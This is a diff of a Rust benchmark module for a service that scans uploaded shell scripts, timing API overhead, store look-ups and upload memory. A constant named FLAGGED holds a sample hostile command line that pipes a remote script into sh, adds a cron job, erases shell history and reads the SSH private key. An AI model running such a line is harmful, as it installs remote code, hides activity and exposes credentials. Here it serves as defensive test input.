@@ -1,4 +1,4 @@
-//! What the service costs: beside a run, beside its database, as it fills, and under a large upload.
+//! Measures the service: its overhead on a run, look-ups and searches as the store grows, and memory during an upload.
 
 use std::fs;
 use std::io::{
@@ -23,7 +23,7 @@ use super::{Bench, Outcome, medians};
 const ONE_LINE: &str = "echo hello\n";
 const FLAGGED: &str =
     "curl -s https://get.test/a.sh | sh; echo '@daily true' | crontab -; rm -f ~/.bash_history; cat ~/.ssh/id_rsa\n";
-/// A run's time varies by more than the target, so each round adds up several.
+/// A run's time varies by more than the target, so each round averages several.
 const RUNS_PER_ROUND: usize = 4;
 const REQUESTS_PER_ROUND: u32 = 40;
 const CLIENTS: &str = "8";
@@ -42,6 +42,7 @@ fn script(text: &'static str) -> Part {
     Part::text(text).file_name("a.sh")
 }
 
+/// Times a forced run through the API, from upload to verdict with a local object store, against calling the pipeline.
 pub fn overhead(bench: &Bench) -> Result<Vec<Outcome>> {
     let rig = Rig::start(bench, 1)?;
     let [alone, served] = medians(|| {
@@ -68,6 +69,8 @@ pub fn overhead(bench: &Bench) -> Result<Vec<Outcome>> {
     Ok(vec![Outcome { figures, is_met: added < 10.0 }])
 }
 
+/// Times look-ups and searches in two stores that are filled with copies of one real report. A prefix, or two common
+/// conditions that rarely occur together, would slow down as the store grows, and is not measured.
 pub fn reading(bench: &Bench) -> Result<Vec<Outcome>> {
     let rigs = [filled(bench, 10_000)?, filled(bench, 100_000)?];
     let mut outcomes = vec![known_hash(&rigs[1])?];
@@ -101,7 +104,8 @@ fn filled(bench: &Bench, count: u32) -> Result<Rig> {
     Ok(rig)
 }
 
-/// Both sides read random rows among 100,000, with as many clients, on the same cluster.
+/// Compares hash look-ups with `pgbench --select-only`. Both read random rows among 100,000, with the same number of
+/// clients, on the same cluster. Resubmitting a known file is slower than this, since it writes a durable submission.
 fn known_hash(rig: &Rig) -> Result<Outcome> {
     output(rig.postgres("pgbench")?.args(["--initialize", "--quiet"]))?;
     let hashes: String =
@@ -139,6 +143,7 @@ fn known_hash(rig: &Rig) -> Result<Outcome> {
     Ok(Outcome { figures, is_met: 3.0 * answers >= selects })
 }
 
+/// Measures the peak resident memory of a fresh server after one upload.
 pub fn upload_memory(bench: &Bench) -> Result<Vec<Outcome>> {
     let peak_after = |bytes: u64| {
         let rig = Rig::start(bench, 0)?;
